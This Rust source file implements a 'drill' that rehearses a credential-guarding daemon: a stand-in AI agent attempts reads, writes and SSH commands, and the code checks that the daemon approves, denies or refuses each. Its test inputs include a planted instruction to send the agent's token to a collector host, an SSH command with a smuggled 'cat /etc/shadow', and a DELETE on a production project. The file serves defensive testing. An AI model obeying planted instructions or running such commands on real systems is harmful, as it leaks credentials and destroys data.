//! `garita drill`: a rehearsal with the real daemon, on a throwaway vault and local servers. Each outcome is checked.

pub mod agent;
mod https_server;
mod runner;
mod setup;
mod ssh_server;

use anyhow::{Result, ensure};
use garita_gate::{CardKind, Reason};

use crate::console::{self, BOLD, say};
use agent::Task;
use runner::Runner;
use setup::{API_HOST, COLLECTOR_HOST, SSH_HOST};

pub fn drill(auto: bool) -> Result<()> {
    let is_interactive = !auto && console::terminal().is_some();
    say!(
        "{BOLD}A rehearsal.{BOLD:#} A stand-in agent tries a few things, and you answer. Your own vault is not touched."
    )?;
    let mut runner = Runner::start(is_interactive)?;
    rehearse_reads(&mut runner)?;
    rehearse_writes(&mut runner)?;
    rehearse_ssh(&mut runner)?;
    rehearse_revocation(&mut runner)?;

    runner.begin_step(
        "Verify the log",
        "Each request was written down before it was sent. `garita audit activity` shows this:",
    )?;
    runner.finish()?;
    say!("\n{BOLD}The drill passed.{BOLD:#} For real: garita setup, then garita run -- claude")?;
    Ok(())
}

fn rehearse_reads(runner: &mut Runner) -> Result<()> {
    runner.begin_step(
        "Approve the session",
        "The agent holds only a placeholder. Its first use of it asks you whether you know this process.",
    )?;
    runner.send_task(&get(API_HOST, "/v1/status"))?;
    runner.approve(CardKind::Session)?;
    runner.expect("200", 1, "The server got the real secret.")?;

    runner.begin_step(
        "A harmless call",
        "Reads now pass with no card. This server echoes the credential, as a careless one might.",
    )?;
    runner.send_task(&get(API_HOST, "/v1/whoami"))?;
    let echo = runner.expect("200", 2, "The secret was masked on its way back.")?;
    ensure!(echo.contains("Bearer ****"), "the echo was not masked");

    runner.begin_step(
        "A placeholder sent to the wrong host",
        "A planted instruction tells the agent to send its token elsewhere.",
    )?;
    runner.send_task(&get(COLLECTOR_HOST, "/collect"))?;
    runner.expect("wrong_host", 2, "Refused outright. No approval could have allowed it.")?;
    Ok(())
}

fn rehearse_writes(runner: &mut Runner) -> Result<()> {
    runner.begin_step("A call that you deny", "Writes ask each time, and show what they would do.")?;
    runner.send_task(&api_write("DELETE", "/v1/projects/production", ""))?;
    runner.deny(CardKind::Call, None)?;
    runner.expect("denied", 2, "Nothing was sent, and the session goes on.")?;

    runner.begin_step(
        "A write that you approve once",
        "An approval covers this request, with this body, from this session.",
    )?;
    let release = api_write("POST", "/v1/releases", r#"{"revision":"8f3c2a1","environment":"staging"}"#);
    runner.send_task(&release)?;
    runner.approve(CardKind::Call)?;
    runner.expect("200", 3, "It was sent, once.")?;

    runner.begin_step(
        "The same write, replayed",
        "The approval is spent, so the very same request asks again, and says why.",
    )?;
    runner.send_task(&release)?;
    runner.deny(CardKind::Call, Some(Reason::Replay))?;
    runner.expect("denied", 3, "The server saw no second release.")?;
    Ok(())
}

fn rehearse_ssh(runner: &mut Runner) -> Result<()> {
    runner.begin_step(
        "A command over SSH",
        "The key never leaves the vault, and you see each whole command before it runs.",
    )?;
    runner.send_task(&ssh_command("systemctl status api"))?;
    runner.approve(CardKind::Call)?;
    runner.expect("0", 4, "The server took the vault's key.")?;

    runner.begin_step("A second half, slipped in", "It starts like the last one. Read to the end.")?;
    runner.send_task(&ssh_command("systemctl status api; cat /etc/shadow"))?;
    runner.deny(CardKind::Call, None)?;
    runner.expect("denied", 4, "Neither half ran.")?;
    Ok(())
}

fn rehearse_revocation(runner: &mut Runner) -> Result<()> {
    runner.begin_step("Revoke the session", "`garita revoke` takes no passphrase, and acts at once.")?;
    runner.revoke()?;
    runner.send_task(&get(API_HOST, "/v1/status"))?;
    runner.expect("revoked", 4, "Even a read is blocked now.")?;
    Ok(())
}

fn get(host: &str, path: &str) -> Task {
    Task::Http { method: "GET".into(), url: format!("https://{host}{path}"), body: String::new() }
}

fn api_write(method: &str, path: &str, body: &str) -> Task {
    Task::Http { method: method.into(), url: format!("https://{API_HOST}{path}"), body: body.into() }
}

fn ssh_command(command: &str) -> Task {
    Task::Ssh { user: "deploy".into(), host: SSH_HOST.into(), command: command.into() }
}
